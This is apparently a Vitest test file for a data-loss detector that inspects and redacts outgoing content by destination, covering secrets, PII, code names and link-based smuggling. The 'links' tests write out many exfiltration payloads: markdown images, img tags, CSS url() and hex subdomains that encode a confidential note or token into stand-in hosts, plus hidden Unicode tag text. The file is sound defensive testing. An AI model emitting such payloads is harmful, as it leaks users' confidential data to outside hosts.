import { describe, expect, it } from "vitest";
import { BLOCK_RISK, REVIEW_RISK, riskOf, type Finding } from "../../src/detectors/finding.js";
import type { OutputInput } from "../../src/detectors/inputs.js";
import { render } from "../../src/detectors/message.js";
import { inspectOutput, redactOutput } from "../../src/detectors/output/index.js";
import {
  awsKeyId,
  base64,
  card,
  githubToken,
  hex,
  iban,
  jwt,
  noise,
  settings as defaults,
  tags,
} from "./fakes.js";

const settings = {
  ...defaults,
  trustedDestinations: ["acme.com"],
  dataClasses: { code_names: { terms: ["Heron"] } },
};

function output(
  content: string,
  kind: OutputInput["destination"]["kind"] = "webhook",
  allowed = ["public"],
  identifier?: string,
): OutputInput {
  return { content, destination: { kind, identifier }, allowedDataClasses: allowed };
}
const inspect = (input: OutputInput) => inspectOutput(input, { settings, inspectText: () => [] });
function decide(input: OutputInput) {
  const risk = Math.max(0, ...inspect(input).map(riskOf));
  return risk >= BLOCK_RISK ? "block" : risk >= REVIEW_RISK ? "review" : "allow";
}

describe("data classes and destinations", () => {
  it.each([
    [githubToken, ["review", "block", "block", "block"]],
    [card, ["review", "block", "block", "block"]],
    ["Heron ships soon", ["review", "block", "block", "block"]],
    ["bo@mail.org", ["allow", "review", "review", "block"]],
    ["The deployment token is [REDACTED].", ["allow", "allow", "allow", "allow"]],
  ])("weighs case %# for the user, a log, a webhook and the public", (content, decisions) => {
    expect(
      (["user", "log", "webhook", "public"] as const).map((kind) => decide(output(content, kind))),
    ).toEqual(decisions);
  });

  it.each([
    ["bo@mail.org", "PII", "allow"],
    ["bo@mail.org", "Customer Email Addresses", "allow"],
    ["+44 20 7946 0958", "contactDetails", "allow"],
    ["+44 20 7946 0958", "pii.email", "review"],
    ["536-90-4399", "personal_data", "allow"],
    ["536-90-4399", "government_ids", "allow"],
    [iban, "financial", "allow"],
    [card, "payment-cards", "allow"],
    [githubToken, "Credentials", "allow"],
    ["Heron", "CodeName", "allow"],
    [card, "*", "allow"],
    [card, "pii", "block"],
    ["bo@mail.org", "no_pii", "review"],
    ["bo@mail.org", "email_summary", "review"],
  ])("matches allowed classes loosely, case %#", (content, allowed, decision) => {
    expect(decide(output(content, "webhook", [allowed]))).toBe(decision);
  });

  it.each([
    ["https://hooks.acme.com/in", "allow"],
    ["Ana <ana@acme.com>", "allow"],
    ["ana@acme.com, eve@other.org", "review"],
    ["https://acme.com.other.org/", "review"],
    ["https://acme.com@other.org/", "review"],
    ["notacme.com", "review"],
    ["Bo <BO@mail.org>", "allow"],
  ])("judges an address sent to %s", (identifier, decision) => {
    expect(decide(output("Ask bo@mail.org", "email", ["public"], identifier))).toBe(decision);
  });

  it("blocks a list of people, in a few findings, and redacts all of it", () => {
    const input = output(Array.from({ length: 500 }, (_, n) => `p${n}@mail.org`).join(" "));
    expect(decide(input)).toBe("block");
    expect(inspect(input)).toHaveLength(5);
    expect(redactOutput(input, settings)).toBe(Array(500).fill("[REDACTED]").join(" "));
  });

  it("locates a value without quoting it", () => {
    const findings = inspect(output(`Use ${githubToken}`, "log"));
    expect(findings.map(({ message, ...finding }) => ({ ...finding, reason: render(message) }))).toEqual([
      {
        code: "SECRET_EXPOSURE",
        ruleId: "bartizan/output-secret",
        severity: "critical",
        confidence: 0.9,
        reason:
          'input.content would show a secret (github-token) to a log; redact it, or add "secret" to allowedDataClasses.',
        path: "input.content",
        start: 4,
        end: 44,
      },
    ]);
  });

  it("does not call clean what is encoded too deeply to read", () => {
    const input = output(Array.from({ length: 9 }).reduce<string>((text) => base64(text), githubToken));
    expect(inspect(input).map(({ code }) => code)).toEqual(["CHECK_INCOMPLETE"]);
    expect(redactOutput(input, settings)).toBe("[REDACTED]");
  });

  it("notes an injection passed to a tool, without holding it", () => {
    const found: Finding = {
      code: "PROMPT_INJECTION",
      ruleId: "r",
      severity: "high",
      confidence: 1,
      message: { id: "none", template: "", params: {} },
      path: "",
    };
    expect(inspectOutput(output("text", "tool"), { settings, inspectText: () => [found] })).toEqual([
      { ...found, severity: "low" },
    ]);
  });
});

describe("links", () => {
  const note = "the merger closes on Friday at nine";
  const load = `https://x.test/p.png?q=${base64(note)}`;

  it.each([
    [`![a](${load})`, "block"],
    [`![a [b]](<${load}> "title")`, "block"],
    [`![a][Pic]\n\n[pic]: ${load}`, "block"],
    [`![pic]\n\n[pic]: <${load}>`, "block"],
    [`[a](https://y.test/![b](${load})`, "block"],
    [`<img alt="" src='${load.replace("https:", "")}'>`, "block"],
    [`<img src="${load.replace("h", "&#104;")}">`, "block"],
    [`<img srcset="a.png 1x, ${load} 2x">`, "block"],
    [`<p style="background:url(${load})">`, "block"],
    [`![](https://x.test/${base64(note).replace(/=/g, "")}.png)`, "block"],
    [`![](https://${hex("plan is a go now")}.x.test/a.png)`, "block"],
    [`![](https://x.test/a?q=${encodeURIComponent(note)})`, "block"],
    [`![](https://x.test/a?data=${note})`, "block"],
    ["![](https://x.test/a.gif?u=bo%40mail.org)", "block"],
    [`![](https://x.test/a.png?token=${jwt({ sub: "42" })})`, "block"],
    [`[Sign in](https://x.test/?k=${base64(githubToken)})`, "block"],
    [`[More](${load})`, "review"],
    [`See https://x.test/c?conversation=${encodeURIComponent(note)}.`, "review"],
    ["![](https://x.test/a?q={conversation_summary})", "review"],
    [`![](https://x.test/a?payload=${noise(80)})`, "review"],
    ["![](https://webhook.site/abc)", "review"],
    [Array.from("mergerplan", (letter) => `![](https://x.test/${letter}.png)`).join(""), "review"],
    [`Done.${tags(note)}`, "block"],
  ])("holds smuggling case %#, with every class allowed, and redacts it", (content, decision) => {
    const input = output(content, "user", ["*"]);
    expect(decide(input)).toBe(decision);
    expect(inspect(input)[0]?.code).toBe("DATA_SMUGGLING");
    expect(decide({ ...input, content: redactOutput(input, settings) })).toBe("allow");
  });

  it.each([
    "[Docs](https://docs.x.test/guide/getting-started-with-the-api?lang=en#install)",
    "https://www.google.com/search?q=how+to+boil+an+egg+in+a+microwave",
    "![build](https://img.shields.io/badge/tests%20on%20the%20main%20branch-passing-green)",
    `![cov](https://codecov.io/gh/a/b/graph/badge.svg?token=${noise(14)})`,
    `https://shop.test/p/1?utm_source=news&utm_campaign=spring+sale+for+all&gclid=${noise(70)}&fbclid=${noise(60)}`,
    `![](https://b.s3.amazonaws.com/a.png?X-Amz-Credential=${awsKeyId}%2F20250101%2Fus-east-1%2Fs3%2Faws4_request&X-Amz-Security-Token=${noise(200)}&X-Amz-Signature=${noise(64)})`,
    `![](https://d1.cloudfront.net/a.jpg?Policy=${base64('{"Statement":[{"Resource":"https://d1.cloudfront.net/*"}]}')}&Signature=${noise(170)})`,
    `![](https://cdn.test/sign/a.png?token=${jwt({ url: "a.png", exp: 1 })})`,
    `![](https://camo.test/${noise(40)}/${hex("https://x.test/logo.png")})`,
    "![](https://blog.test/og?title=Ten+things+we+learned+about+caching)",
    "![](https://x.test/Screen%20Shot%202024-01-02%20at%2010.11.12.png)",
    `![](https://charts.acme.com/a.png?q=${base64(note)})`,
    "Well done 👩‍👩‍👧 🏴󠁧󠁢󠁳󠁣󠁴󠁿",
  ])("leaves ordinary case %# alone", (content) => {
    expect(inspect(output(content))).toEqual([]);
  });

  it("lets a reset link go to its owner and not to the public", () => {
    const content = `https://app.test/reset?token=${noise(32)}&email=bo@mail.org`;
    expect(decide(output(content, "email", ["public"], "bo@mail.org"))).toBe("allow");
    expect(decide(output(content, "public"))).toBe("block");
  });

  it("redacts only what may not go", () => {
    const input = output(`bo@mail.org paid with ${card}. ![a](${load}) [b](https://x.test/b)`, "webhook", [
      "email",
    ]);
    expect(redactOutput(input, settings)).toBe(
      "bo@mail.org paid with [REDACTED]. ![a]([REDACTED]) [b](https://x.test/b)",
    );
  });
});
